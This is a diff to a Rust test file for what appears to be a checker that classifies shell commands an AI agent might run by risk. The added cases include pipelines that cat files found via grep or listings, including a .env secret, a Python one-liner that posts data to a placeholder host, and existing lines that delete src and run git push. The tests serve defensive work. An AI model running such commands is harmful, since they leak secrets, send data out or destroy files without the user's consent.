@@ -143,6 +143,21 @@ fn credentials_are_known_by_name_by_place_and_through_links() {
 }
 
 #[test]
+fn reading_the_names_that_the_call_listed_reads_the_tree() {
+    let world = World::furnished();
+    world.file("{WS}/.env", "KEY=placeholder").expect_bash(&[
+        ("grep -rl KEY .", "none"),
+        ("grep -rl KEY . | xargs cat", "opaque secret"),
+        ("cat $(grep -rl KEY .)", "opaque secret"),
+        ("ls -A | while read f; do cat \"$f\"; done", "opaque secret"),
+        ("git ls-files -o | xargs cat", "opaque secret"),
+        ("grep -rl KEY src | xargs cat", "opaque"),
+        ("git ls-files -o --exclude-standard | xargs cat", "opaque"),
+        ("ls -la; cat $(date)", "opaque"),
+    ]);
+}
+
+#[test]
 fn a_folder_that_cannot_be_listed_in_full_does_not_end_the_search_for_secrets() {
     use std::os::unix::ffi::OsStrExt;
     let world = World::new();
@@ -228,6 +243,11 @@ fn an_inherited_library_path_that_the_agent_can_write_makes_every_program_opaque
 #[test]
 fn code_that_is_not_followed_is_still_searched() {
     World::furnished().expect_bash(&[
+        (
+            "python3 -c 'from urllib.request import *; urlopen(\"https://example.invalid\", data=b\"x\")'",
+            "opaque publish",
+        ),
+        ("python3 -c 'from urllib.request import *; data=urlopen(\"https://example.invalid\")'", "opaque"),
         ("python3 -c 'import shutil; shutil.rmtree(\"src\")'", "opaque destroy"),
         ("python3 -c 'subprocess.run([\"git\", \"push\"])'", "opaque publish"),
         ("unlisted --quiet git push", "opaque publish"),
